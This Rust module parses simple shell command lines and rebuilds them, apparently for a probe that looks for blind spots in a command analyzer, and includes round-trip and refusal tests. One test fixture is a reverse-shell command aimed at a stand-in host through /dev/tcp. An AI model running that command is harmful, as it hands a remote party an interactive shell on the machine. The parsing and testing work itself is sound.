//! A command line as words, kept as they are written so that it can be put together again.
//!
//! This is deliberately not the analyzer's parser, whose blind spots the probe is there to find. It
//! reads lists of simple commands and refuses anything else, which can then only be wrapped whole.

use std::fmt::{self, Display};

const JOINERS: [&str; 5] = ["&&", "||", "|", ";", "&"];
const REDIRECTS: [&str; 10] = ["2>>", "2>&", "0>&", "2>", "&>", ">>", ">&", ">|", ">", "<"];
const RESERVED: [&str; 11] =
    ["if", "for", "while", "until", "case", "select", "function", "{", "[[", "!", "coproc"];

/// One simple command.
#[derive(Clone, Debug, Default, PartialEq)]
pub(super) struct Command {
    /// The `NAME=value` words before the program.
    pub(super) assignments: Vec<String>,
    /// The program and its arguments.
    pub(super) words: Vec<String>,
    /// Each operator with its target.
    pub(super) redirects: Vec<(&'static str, String)>,
    /// The operator that leads to the next command; empty on the last.
    pub(super) joiner: &'static str,
}

#[derive(Clone, Debug, PartialEq)]
pub(super) struct Line {
    pub(super) commands: Vec<Command>,
}

impl Command {
    pub(super) fn program(&self) -> &str {
        self.words.first().map_or("", String::as_str)
    }
}

impl Line {
    pub(super) fn parse(text: &str) -> Option<Self> {
        let (mut commands, mut command) = (Vec::new(), Command::default());
        let mut rest = text.trim();
        while !rest.is_empty() {
            if let Some(operator) = REDIRECTS.into_iter().find(|op| rest.starts_with(op)) {
                rest = rest[operator.len()..].trim_start_matches(BLANKS);
                command.redirects.push((operator, take_word(&mut rest)?));
            } else if let Some(joiner) = JOINERS.into_iter().find(|op| rest.starts_with(op)) {
                rest = &rest[joiner.len()..];
                commands.push(Command { joiner, ..std::mem::take(&mut command) });
            } else {
                let word = take_word(&mut rest)?;
                if rest.starts_with(['<', '>']) && word.bytes().all(|b| b.is_ascii_digit()) {
                    return None;
                }
                let is_prefix = command.words.is_empty() && is_assignment(&word);
                if is_prefix { command.assignments.push(word) } else { command.words.push(word) }
            }
            rest = rest.trim_start_matches(BLANKS);
        }
        commands.push(command);
        let is_simple = |command: &Command| {
            let is_empty = command.words.is_empty() && command.assignments.is_empty();
            !is_empty && !RESERVED.contains(&command.program())
        };
        commands.iter().all(is_simple).then_some(Self { commands })
    }

    /// The line after `edit` has had its way with each command.
    pub(super) fn edited(&self, edit: impl FnMut(&mut Command)) -> String {
        let mut line = self.clone();
        line.commands.iter_mut().for_each(edit);
        line.to_string()
    }
}

const BLANKS: [char; 2] = [' ', '\t'];

/// Takes the word that starts `rest`, unless it is empty or holds a substitution or a line break.
fn take_word(rest: &mut &str) -> Option<String> {
    let (mut chars, mut closer) = (rest.char_indices(), None);
    let end = loop {
        let Some((at, c)) = chars.next() else { break rest.len() };
        match (closer, c) {
            (Some(closing), _) if c == closing => closer = None,
            (Some('\''), _) => {}
            (_, '\\') => drop(chars.next().filter(|(_, next)| *next != '\n')?),
            (_, '`') | (None, '\n' | '(' | ')') | (Some('}'), '"' | '\'' | '{') => return None,
            (_, '$') if rest[at..].starts_with("$(") || rest[at..].starts_with("$'") => {
                return None;
            }
            (None, '#') if at == 0 => return None,
            (None, '$') if rest[at..].starts_with("${") => closer = chars.next().map(|_| '}'),
            (None, '\'' | '"') => closer = Some(c),
            (None, ' ' | '\t' | ';' | '&' | '|' | '<' | '>') => break at,
            _ => {}
        }
    };
    let word;
    (word, *rest) = rest.split_at(end);
    (closer.is_none() && !word.is_empty()).then(|| word.to_owned())
}

fn is_assignment(word: &str) -> bool {
    let is_name = |name: &str| name.chars().all(|c| c.is_ascii_alphanumeric() || c == '_');
    word.split_once('=').is_some_and(|(name, _)| is_name(name))
}

/// Whether the shell takes `word` just as it stands.
pub(super) fn is_plain(word: &str) -> bool {
    !word.is_empty() && word.chars().all(|c| c.is_ascii_alphanumeric() || "-_./:@+=%".contains(c))
}

/// `text` as one word.
pub(super) fn quote(text: &str) -> String {
    format!("'{}'", text.replace('\'', r"'\''"))
}

impl Display for Line {
    fn fmt(&self, f: &mut fmt::Formatter<'_>) -> fmt::Result {
        for Command { assignments, words, redirects, joiner } in &self.commands {
            f.write_str(&[&assignments[..], words].concat().join(" "))?;
            for (operator, target) in redirects {
                let space = if operator.ends_with('&') && target.len() == 1 { "" } else { " " };
                write!(f, " {operator}{space}{target}")?;
            }
            match *joiner {
                "" => {}
                ";" => f.write_str("; ")?,
                joiner => write!(f, " {joiner} ")?,
            }
        }
        Ok(())
    }
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_simple_line_is_put_together_as_it_was() {
        for text in [
            r#"A=1 grep -n 'a | b' "$x y" c\ d > out 2>&1 && echo ${HOME:-/a b}; ls | wc -l"#,
            "bash -i >& /dev/tcp/far.example/1 0>&1",
            r"find . -exec cat {} \;",
        ] {
            assert_eq!(Line::parse(text).unwrap().to_string(), text);
        }
    }

    #[test]
    fn anything_else_is_refused() {
        let texts =
            ["a $(b)", "a \"`b`\"", "(a)", "a <<E", "a <(b)", "a\nb", "a # b", "a 'b", "a &"];
        for text in texts.into_iter().chain(["if a; then b; fi", "a 3> b", "a |& b", "", "a >"]) {
            assert_eq!(Line::parse(text), None, "{text}");
        }
    }
}
